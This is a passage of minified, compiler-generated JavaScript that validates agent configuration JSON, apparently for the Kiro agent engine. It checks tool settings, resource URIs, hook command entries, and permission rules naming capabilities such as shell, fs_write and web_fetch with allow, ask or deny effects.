{instancePath:instancePath+"/fs_read",parentData:data,parentDataProperty:"fs_read",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.grep !== undefined){if(!(validate31(data.grep, {instancePath:instancePath+"/grep",parentData:data,parentDataProperty:"grep",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.glob !== undefined){if(!(validate31(data.glob, {instancePath:instancePath+"/glob",parentData:data,parentDataProperty:"glob",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.write !== undefined){if(!(validate37(data.write, {instancePath:instancePath+"/write",parentData:data,parentDataProperty:"write",rootData}))){vErrors = vErrors === null ? validate37.errors : vErrors.concat(validate37.errors);errors = vErrors.length;}}if(data.fsWrite !== undefined){if(!(validate37(data.fsWrite, {instancePath:instancePath+"/fsWrite",parentData:data,parentDataProperty:"fsWrite",rootData}))){vErrors = vErrors === null ? validate37.errors : vErrors.concat(validate37.errors);errors = vErrors.length;}}if(data.fs_write !== undefined){if(!(validate37(data.fs_write, {instancePath:instancePath+"/fs_write",parentData:data,parentDataProperty:"fs_write",rootData}))){vErrors = vErrors === null ? validate37.errors : vErrors.concat(validate37.errors);errors = vErrors.length;}}if(data.shell !== undefined){if(!(validate41(data.shell, {instancePath:instancePath+"/shell",parentData:data,parentDataProperty:"shell",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.execute_bash !== undefined){if(!(validate41(data.execute_bash, {instancePath:instancePath+"/execute_bash",parentData:data,parentDataProperty:"execute_bash",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.executeBash !== undefined){if(!(validate41(data.executeBash, {instancePath:instancePath+"/executeBash",parentData:data,parentDataProperty:"executeBash",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.executeCmd !== undefined){if(!(validate41(data.executeCmd, {instancePath:instancePath+"/executeCmd",parentData:data,parentDataProperty:"executeCmd",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.execute_cmd !== undefined){if(!(validate41(data.execute_cmd, {instancePath:instancePath+"/execute_cmd",parentData:data,parentDataProperty:"execute_cmd",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.use_aws !== undefined){if(!(validate47(data.use_aws, {instancePath:instancePath+"/use_aws",parentData:data,parentDataProperty:"use_aws",rootData}))){vErrors = vErrors === null ? validate47.errors : vErrors.concat(validate47.errors);errors = vErrors.length;}}if(data.useAws !== undefined){if(!(validate47(data.useAws, {instancePath:instancePath+"/useAws",parentData:data,parentDataProperty:"useAws",rootData}))){vErrors = vErrors === null ? validate47.errors : vErrors.concat(validate47.errors);errors = vErrors.length;}}if(data.aws !== undefined){if(!(validate47(data.aws, {instancePath:instancePath+"/aws",parentData:data,parentDataProperty:"aws",rootData}))){vErrors = vErrors === null ? validate47.errors : vErrors.concat(validate47.errors);errors = vErrors.length;}}if(data.web_fetch !== undefined){if(!(validate51(data.web_fetch, {instancePath:instancePath+"/web_fetch",parentData:data,parentDataProperty:"web_fetch",rootData}))){vErrors = vErrors === null ? validate51.errors : vErrors.concat(validate51.errors);errors = vErrors.length;}}if(data.webFetch !== undefined){if(!(validate51(data.webFetch, {instancePath:instancePath+"/webFetch",parentData:data,parentDataProperty:"webFetch",rootData}))){vErrors = vErrors === null ? validate51.errors : vErrors.concat(validate51.errors);errors = vErrors.length;}}if(data.crew !== undefined){if(!(validate54(data.crew, {instancePath:instancePath+"/crew",parentData:data,parentDataProperty:"crew",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.agent_crew !== undefined){if(!(validate54(data.agent_crew, {instancePath:instancePath+"/agent_crew",parentData:data,parentDataProperty:"agent_crew",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.agentCrew !== undefined){if(!(validate54(data.agentCrew, {instancePath:instancePath+"/agentCrew",parentData:data,parentDataProperty:"agentCrew",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.subagent !== undefined){if(!(validate54(data.subagent, {instancePath:instancePath+"/subagent",parentData:data,parentDataProperty:"subagent",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.use_subagent !== undefined){if(!(validate54(data.use_subagent, {instancePath:instancePath+"/use_subagent",parentData:data,parentDataProperty:"use_subagent",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}}validate30.errors = vErrors;return errors === 0;}const schema18 = {"type":"array","items":{"type":["string","object"],"pattern":"^(file|skill)://","errorMessage":"Write `file://path`, `skill://path` or a `knowledgeBase` object.","required":["type","source"],"properties":{"type":{"const":"knowledgeBase"},"source":{"type":"string"},"name":{},"description":{},"indexType":{"enum":["fast","best"]},"include":{"type":"array","items":{"type":"string"}},"exclude":{"type":"array","items":{"type":"string"}},"autoUpdate":{"type":"boolean"}},"additionalProperties":false}};const pattern1 = new RegExp("^(file|skill)://", "u");function validate61(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if((typeof data0 !== "string") && (!(data0 && typeof data0 == "object" && !Array.isArray(data0)))){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: schema18.items.type},schema:schema18.items.type,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(typeof data0 === "string"){if(!pattern1.test(data0)){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/pattern",keyword:"pattern",params:{pattern: "^(file|skill)://"},schema:"^(file|skill)://",parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data0 && typeof data0 == "object" && !Array.isArray(data0)){if(data0.type === undefined){const err2 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "type"},schema:schema18.items.required,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}if(data0.source === undefined){const err3 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "source"},schema:schema18.items.required,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}for(const key0 in data0){if(!((((((((key0 === "type") || (key0 === "source")) || (key0 === "name")) || (key0 === "description")) || (key0 === "indexType")) || (key0 === "include")) || (key0 === "exclude")) || (key0 === "autoUpdate"))){const err4 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data0.type !== undefined){let data1 = data0.type;if("knowledgeBase" !== data1){const err5 = {instancePath:instancePath+"/" + i0+"/type",schemaPath:"#/items/properties/type/const",keyword:"const",params:{allowedValue: "knowledgeBase"},schema:"knowledgeBase",parentSchema:schema18.items.properties.type,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data0.source !== undefined){let data2 = data0.source;if(typeof data2 !== "string"){const err6 = {instancePath:instancePath+"/" + i0+"/source",schemaPath:"#/items/properties/source/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.source.type,parentSchema:schema18.items.properties.source,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data0.indexType !== undefined){let data3 = data0.indexType;if(!((data3 === "fast") || (data3 === "best"))){const err7 = {instancePath:instancePath+"/" + i0+"/indexType",schemaPath:"#/items/properties/indexType/enum",keyword:"enum",params:{allowedValues: schema18.items.properties.indexType.enum},schema:schema18.items.properties.indexType.enum,parentSchema:schema18.items.properties.indexType,data:data3};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data0.include !== undefined){let data4 = data0.include;if(Array.isArray(data4)){const len1 = data4.length;for(let i1=0; i1<len1; i1++){let data5 = data4[i1];if(typeof data5 !== "string"){const err8 = {instancePath:instancePath+"/" + i0+"/include/" + i1,schemaPath:"#/items/properties/include/items/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.include.items.type,parentSchema:schema18.items.properties.include.items,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}}else {const err9 = {instancePath:instancePath+"/" + i0+"/include",schemaPath:"#/items/properties/include/type",keyword:"type",params:{type: "array"},schema:schema18.items.properties.include.type,parentSchema:schema18.items.properties.include,data:data4};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data0.exclude !== undefined){let data6 = data0.exclude;if(Array.isArray(data6)){const len2 = data6.length;for(let i2=0; i2<len2; i2++){let data7 = data6[i2];if(typeof data7 !== "string"){const err10 = {instancePath:instancePath+"/" + i0+"/exclude/" + i2,schemaPath:"#/items/properties/exclude/items/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.exclude.items.type,parentSchema:schema18.items.properties.exclude.items,data:data7};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/" + i0+"/exclude",schemaPath:"#/items/properties/exclude/type",keyword:"type",params:{type: "array"},schema:schema18.items.properties.exclude.type,parentSchema:schema18.items.properties.exclude,data:data6};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data0.autoUpdate !== undefined){let data8 = data0.autoUpdate;if(typeof data8 !== "boolean"){const err12 = {instancePath:instancePath+"/" + i0+"/autoUpdate",schemaPath:"#/items/properties/autoUpdate/type",keyword:"type",params:{type: "boolean"},schema:schema18.items.properties.autoUpdate.type,parentSchema:schema18.items.properties.autoUpdate,data:data8};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}}}}else {const err13 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema18.type,parentSchema:schema18,data};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}validate61.errors = vErrors;return errors === 0;}const schema19 = {"type":"array","items":{"type":"object","required":["command"],"properties":{"command":{"type":"string"},"matcher":{"type":["string","null"]},"timeout_ms":{"type":"integer","minimum":0,"default":10000},"max_output_size":{"type":"integer","minimum":0,"default":10240},"cache_ttl_seconds":{"type":"integer","minimum":0,"default":0},"description":{}},"additionalProperties":false}};function validate63(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(data0 && typeof data0 == "object" && !Array.isArray(data0)){if(data0.command === undefined){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "command"},schema:schema19.items.required,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data0){if(!((((((key0 === "command") || (key0 === "matcher")) || (key0 === "timeout_ms")) || (key0 === "max_output_size")) || (key0 === "cache_ttl_seconds")) || (key0 === "description"))){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data0.command !== undefined){let data1 = data0.command;if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/" + i0+"/command",schemaPath:"#/items/properties/command/type",keyword:"type",params:{type: "string"},schema:schema19.items.properties.command.type,parentSchema:schema19.items.properties.command,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data0.matcher !== undefined){let data2 = data0.matcher;if((typeof data2 !== "string") && (data2 !== null)){const err3 = {instancePath:instancePath+"/" + i0+"/matcher",schemaPath:"#/items/properties/matcher/type",keyword:"type",params:{type: schema19.items.properties.matcher.type},schema:schema19.items.properties.matcher.type,parentSchema:schema19.items.properties.matcher,data:data2};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data0.timeout_ms !== undefined){let data3 = data0.timeout_ms;if(!(((typeof data3 == "number") && (!(data3 % 1) && !isNaN(data3))) && (isFinite(data3)))){const err4 = {instancePath:instancePath+"/" + i0+"/timeout_ms",schemaPath:"#/items/properties/timeout_ms/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.timeout_ms.type,parentSchema:schema19.items.properties.timeout_ms,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}if((typeof data3 == "number") && (isFinite(data3))){if(data3 < 0 || isNaN(data3)){const err5 = {instancePath:instancePath+"/" + i0+"/timeout_ms",schemaPath:"#/items/properties/timeout_ms/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.timeout_ms,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}if(data0.max_output_size !== undefined){let data4 = data0.max_output_size;if(!(((typeof data4 == "number") && (!(data4 % 1) && !isNaN(data4))) && (isFinite(data4)))){const err6 = {instancePath:instancePath+"/" + i0+"/max_output_size",schemaPath:"#/items/properties/max_output_size/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.max_output_size.type,parentSchema:schema19.items.properties.max_output_size,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}if((typeof data4 == "number") && (isFinite(data4))){if(data4 < 0 || isNaN(data4)){const err7 = {instancePath:instancePath+"/" + i0+"/max_output_size",schemaPath:"#/items/properties/max_output_size/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.max_output_size,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}if(data0.cache_ttl_seconds !== undefined){let data5 = data0.cache_ttl_seconds;if(!(((typeof data5 == "number") && (!(data5 % 1) && !isNaN(data5))) && (isFinite(data5)))){const err8 = {instancePath:instancePath+"/" + i0+"/cache_ttl_seconds",schemaPath:"#/items/properties/cache_ttl_seconds/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.cache_ttl_seconds.type,parentSchema:schema19.items.properties.cache_ttl_seconds,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}if((typeof data5 == "number") && (isFinite(data5))){if(data5 < 0 || isNaN(data5)){const err9 = {instancePath:instancePath+"/" + i0+"/cache_ttl_seconds",schemaPath:"#/items/properties/cache_ttl_seconds/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.cache_ttl_seconds,data:data5};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}}else {const err10 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "object"},schema:schema19.items.type,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema19.type,parentSchema:schema19,data};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}validate63.errors = vErrors;return errors === 0;}function validate21(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.name === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "name"},schema:schema6.required,parentSchema:schema6,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data){if(!(func2.call(schema6.properties, key0))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema6,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.name !== undefined){let data0 = data.name;if(typeof data0 === "string"){if(data0.length < 1){const err2 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/minLength",keyword:"minLength",params:{limit: 1},schema:1,parentSchema:schema6.properties.name,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}else {const err3 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/type",keyword:"type",params:{type: "string"},schema:schema6.properties.name.type,parentSchema:schema6.properties.name,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.description !== undefined){let data1 = data.description;if((typeof data1 !== "string") && (data1 !== null)){const err4 = {instancePath:instancePath+"/description",schemaPath:"#/properties/description/type",keyword:"type",params:{type: schema6.properties.description.type},schema:schema6.properties.description.type,parentSchema:schema6.properties.description,data:data1};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.model !== undefined){let data2 = data.model;if((typeof data2 !== "string") && (data2 !== null)){const err5 = {instancePath:instancePath+"/model",schemaPath:"#/properties/model/type",keyword:"type",params:{type: schema6.properties.model.type},schema:schema6.properties.model.type,parentSchema:schema6.properties.model,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.welcomeMessage !== undefined){let data3 = data.welcomeMessage;if((typeof data3 !== "string") && (data3 !== null)){const err6 = {instancePath:instancePath+"/welcomeMessage",schemaPath:"#/properties/welcomeMessage/type",keyword:"type",params:{type: schema6.properties.welcomeMessage.type},schema:schema6.properties.welcomeMessage.type,parentSchema:schema6.properties.welcomeMessage,data:data3};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.prompt !== undefined){let data4 = data.prompt;if((typeof data4 !== "string") && (data4 !== null)){const err7 = {instancePath:instancePath+"/prompt",schemaPath:"#/properties/prompt/type",keyword:"type",params:{type: schema6.properties.prompt.type},schema:schema6.properties.prompt.type,parentSchema:schema6.properties.prompt,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data.mcpServers !== undefined){if(!(validate27(data.mcpServers, {instancePath:instancePath+"/mcpServers",parentData:data,parentDataProperty:"mcpServers",rootData}))){vErrors = vErrors === null ? validate27.errors : vErrors.concat(validate27.errors);errors = vErrors.length;}}if(data.includeMcpJson !== undefined){let data6 = data.includeMcpJson;if(typeof data6 !== "boolean"){const err8 = {instancePath:instancePath+"/includeMcpJson",schemaPath:"#/properties/includeMcpJson/type",keyword:"type",params:{type: "boolean"},schema:schema6.properties.includeMcpJson.type,parentSchema:schema6.properties.includeMcpJson,data:data6};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.systemPrompt !== undefined){let data7 = data.systemPrompt;if((typeof data7 !== "string") && (data7 !== null)){const err9 = {instancePath:instancePath+"/systemPrompt",schemaPath:"#/properties/systemPrompt/type",keyword:"type",params:{type: schema6.properties.systemPrompt.type},schema:schema6.properties.systemPrompt.type,parentSchema:schema6.properties.systemPrompt,data:data7};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data.tools !== undefined){let data8 = data.tools;if(Array.isArray(data8)){const len0 = data8.length;for(let i0=0; i0<len0; i0++){let data9 = data8[i0];if(typeof data9 !== "string"){const err10 = {instancePath:instancePath+"/tools/" + i0,schemaPath:"#/properties/tools/items/type",keyword:"type",params:{type: "string"},schema:schema6.properties.tools.items.type,parentSchema:schema6.properties.tools.items,data:data9};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/tools",schemaPath:"#/properties/tools/type",keyword:"type",params:{type: "array"},schema:schema6.properties.tools.type,parentSchema:schema6.properties.tools,data:data8};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.allowedTools !== undefined){let data10 = data.allowedTools;if(Array.isArray(data10)){const len1 = data10.length;for(let i1=0; i1<len1; i1++){let data11 = data10[i1];if(typeof data11 !== "string"){const err12 = {instancePath:instancePath+"/allowedTools/" + i1,schemaPath:"#/properties/allowedTools/items/type",keyword:"type",params:{type: "string"},schema:schema6.properties.allowedTools.items.type,parentSchema:schema6.properties.allowedTools.items,data:data11};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}}else {const err13 = {instancePath:instancePath+"/allowedTools",schemaPath:"#/properties/allowedTools/type",keyword:"type",params:{type: "array"},schema:schema6.properties.allowedTools.type,parentSchema:schema6.properties.allowedTools,data:data10};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}}if(data.toolAliases !== undefined){let data12 = data.toolAliases;if(data12 && typeof data12 == "object" && !Array.isArray(data12)){for(const key1 in data12){let data13 = data12[key1];if(typeof data13 !== "string"){const err14 = {instancePath:instancePath+"/toolAliases/" + key1.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/toolAliases/additionalProperties/type",keyword:"type",params:{type: "string"},schema:schema6.properties.toolAliases.additionalProperties.type,parentSchema:schema6.properties.toolAliases.additionalProperties,data:data13};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}}else {const err15 = {instancePath:instancePath+"/toolAliases",schemaPath:"#/properties/toolAliases/type",keyword:"type",params:{type: "object"},schema:schema6.properties.toolAliases.type,parentSchema:schema6.properties.toolAliases,data:data12};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}if(data.toolsSettings !== undefined){if(!(validate30(data.toolsSettings, {instancePath:instancePath+"/toolsSettings",parentData:data,parentDataProperty:"toolsSettings",rootData}))){vErrors = vErrors === null ? validate30.errors : vErrors.concat(validate30.errors);errors = vErrors.length;}}if(data.useLegacyMcpJson !== undefined){let data15 = data.useLegacyMcpJson;if(typeof data15 !== "boolean"){const err16 = {instancePath:instancePath+"/useLegacyMcpJson",schemaPath:"#/properties/useLegacyMcpJson/type",keyword:"type",params:{type: "boolean"},schema:schema6.properties.useLegacyMcpJson.type,parentSchema:schema6.properties.useLegacyMcpJson,data:data15};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}}if(data.resources !== undefined){if(!(validate61(data.resources, {instancePath:instancePath+"/resources",parentData:data,parentDataProperty:"resources",rootData}))){vErrors = vErrors === null ? validate61.errors : vErrors.concat(validate61.errors);errors = vErrors.length;}}if(data.hooks !== undefined){let data17 = data.hooks;if(data17 && typeof data17 == "object" && !Array.isArray(data17)){for(const key2 in data17){if(!(((((key2 === "agentSpawn") || (key2 === "userPromptSubmit")) || (key2 === "preToolUse")) || (key2 === "postToolUse")) || (key2 === "stop"))){const err17 = {instancePath:instancePath+"/hooks/" + key2.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/hooks/additionalProperties/not",keyword:"not",params:{},schema:schema6.properties.hooks.additionalProperties.not,parentSchema:schema6.properties.hooks.additionalProperties,data:data17[key2]};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data17.agentSpawn !== undefined){if(!(validate63(data17.agentSpawn, {instancePath:instancePath+"/hooks/agentSpawn",parentData:data17,parentDataProperty:"agentSpawn",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.userPromptSubmit !== undefined){if(!(validate63(data17.userPromptSubmit, {instancePath:instancePath+"/hooks/userPromptSubmit",parentData:data17,parentDataProperty:"userPromptSubmit",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.preToolUse !== undefined){if(!(validate63(data17.preToolUse, {instancePath:instancePath+"/hooks/preToolUse",parentData:data17,parentDataProperty:"preToolUse",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.postToolUse !== undefined){if(!(validate63(data17.postToolUse, {instancePath:instancePath+"/hooks/postToolUse",parentData:data17,parentDataProperty:"postToolUse",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.stop !== undefined){if(!(validate63(data17.stop, {instancePath:instancePath+"/hooks/stop",parentData:data17,parentDataProperty:"stop",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}}else {const err18 = {instancePath:instancePath+"/hooks",schemaPath:"#/properties/hooks/type",keyword:"type",params:{type: "object"},schema:schema6.properties.hooks.type,parentSchema:schema6.properties.hooks,data:data17};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data.keyboardShortcut !== undefined){let data24 = data.keyboardShortcut;if((typeof data24 !== "string") && (data24 !== null)){const err19 = {instancePath:instancePath+"/keyboardShortcut",schemaPath:"#/properties/keyboardShortcut/type",keyword:"type",params:{type: schema6.properties.keyboardShortcut.type},schema:schema6.properties.keyboardShortcut.type,parentSchema:schema6.properties.keyboardShortcut,data:data24};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}}else {const err20 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema6.type,parentSchema:schema6,data};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}validate21.errors = vErrors;return errors === 0;}const agentV3 = validate69;const schema20 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro agent, V3 engine (.kiro/agents/**/*.json, or the front matter of *.md)","type":"object","properties":{"name":{"type":"string","minLength":1},"$schema":{},"description":{"type":["string","null"]},"model":{"type":["string","null"]},"welcomeMessage":{"type":["string","null"]},"prompt":{"type":["string","null"]},"mcpServers":{"$ref":"mcp.schema.json#/definitions/servers"},"includeMcpJson":{"type":"boolean","default":false},"tools":{"type":["array","string"],"items":{"type":"string"}},"excludedTools":{"type":"array","items":{"type":"string"}},"includePowers":{"type":"boolean","default":false},"permissions":{"type":"object","errorMessage":"Write `permissions: {rules: [...]}`.","required":["rules"],"properties":{"rules":{"$ref":"permissions.schema.json#/definitions/rules"},"policies":{"$ref":"permissions.schema.json#/definitions/presets"}},"additionalProperties":false},"resources":{"$ref":"agent-v2.schema.json#/definitions/resources"},"hooks":{"type":["array","object"],"items":{"$ref":"hooks.schema.json#/definitions/hook"},"additionalProperties":{"$ref":"agent-v2.schema.json#/definitions/hookList"}},"effortLevel":{"type":"string"},"dispatchKind":{"enum":["sub-agent","custom-agent","spec"]},"memory":{"type":"object"},"kiroUpgrade":{},"allowedTools":{},"toolsSettings":{},"toolAliases":{},"keyboardShortcut":{},"useLegacyMcpJson":{},"systemPrompt":{},"toolSchema":{}},"additionalProperties":false};function validate70(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(validate24(data[key0], {instancePath:instancePath+"/" + key0.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data,parentDataProperty:key0,rootData}))){vErrors = vErrors === null ? validate24.errors : vErrors.concat(validate24.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema8.type,parentSchema:schema8,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate70.errors = vErrors;return errors === 0;}const schema23 = {"type":"array","items":{"$ref":"#/definitions/rule"}};const schema24 = {"type":"object","required":["capability","effect"],"properties":{"capability":{"enum":["fs_read","fs_write","filesystem","shell","web_fetch","web_search","mcp","subagent","skill","power","context","diagnostics","sandbox_network","workflow","sessions","signin_method","builtin","all"],"type":"string"},"effect":{"enum":["allow","ask","deny","evaluate"]},"match":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."},"exclude":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."}},"additionalProperties":false};function validate75(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.capability === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "capability"},schema:schema24.required,parentSchema:schema24,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.effect === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "effect"},schema:schema24.required,parentSchema:schema24,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}for(const key0 in data){if(!((((key0 === "capability") || (key0 === "effect")) || (key0 === "match")) || (key0 === "exclude"))){const err2 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema24,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.capability !== undefined){let data0 = data.capability;if(typeof data0 !== "string"){const err3 = {instancePath:instancePath+"/capability",schemaPath:"#/properties/capability/type",keyword:"type",params:{type: "string"},schema:schema24.properties.capability.type,parentSchema:schema24.properties.capability,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}if(!((((((((((((((((((data0 === "fs_read") || (data0 === "fs_write")) || (data0 === "filesystem")) || (data0 === "shell")) || (data0 === "web_fetch")) || (data0 === "web_search")) || (data0 === "mcp")) || (data0 === "subagent")) || (data0 === "skill")) || (data0 === "power")) || (data0 === "context")) || (data0 === "diagnostics")) || (data0 === 